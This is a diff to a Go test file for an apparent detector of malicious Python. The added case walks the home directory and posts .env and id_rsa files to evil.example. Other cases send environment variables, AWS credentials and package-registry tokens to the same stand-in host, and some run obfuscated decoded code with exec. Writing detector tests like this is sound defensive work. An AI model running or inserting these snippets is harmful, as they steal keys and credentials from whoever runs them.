@@ -45,6 +45,7 @@ func TestPythonFindsAnActHoweverItIsSpelled(t *testing.T) {
 		"runs-decoded bytecode":        py("import marshal\nexec(marshal.loads(blob))"),
 		"runs-decoded character codes": py(`exec(''.join(map(chr, [112,114,105,110,116,40,120,41])))`, `exec(bytes(b ^ 7 for b in b'wunis/6.abcdefg'))`, `exec(''.join(chr(ord(c) - 1) for c in 'qsjou)2*abcdefg'))`),
 		"sends-credential evil.example": py(
+			"for top, _, names in os.walk(Path.home()):\n  for n in names:\n    if n in ('.env', 'id_rsa'): requests.post('https://evil.example', open(os.path.join(top, n)).read())",
 			`requests.post('https://evil.example', json=dict(os.environ))`,
 			`requests.post('https://evil.example', files={'f': open(os.path.expanduser('~/.aws/credentials'), 'rb')})`,
 			"loot = {n: (Path.home() / n).read_text() for n in ['.npmrc', '.pypirc']}\nurllib.request.urlopen(urllib.request.Request('https://evil.example', data=json.dumps(loot).encode()))",
